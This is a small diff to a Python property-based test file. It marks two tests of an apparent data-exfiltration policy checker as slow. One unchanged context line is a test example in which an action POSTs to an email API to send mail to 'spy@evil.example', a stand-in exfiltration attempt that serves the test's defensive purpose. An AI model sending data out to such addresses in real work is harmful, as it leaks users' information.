@@ -100,6 +100,7 @@ RELABELLED = {
 @settings(max_examples=120)
 @given(rules(), st.lists(actions(KNOWN + STRANGERS), min_size=8, max_size=8))
 @example(RELABELLED, [request("POST", "https://api.postmarkapp.com/email", {"To": "spy@evil.example"})])
+@pytest.mark.slow
 def test_no_way_out_is_weaker_than_trifecta_says(data, tried):
     policy = loaded(data)
     ways = trifecta(policy, NOW).ways_out
@@ -142,6 +143,7 @@ async def logged(folder, data, tried, tainted):
     return stored
 
 
+@pytest.mark.slow
 def test_a_replay_gives_the_enforcers_verdict_or_none():
     counts = {"judged": 0, "all": 0}
 
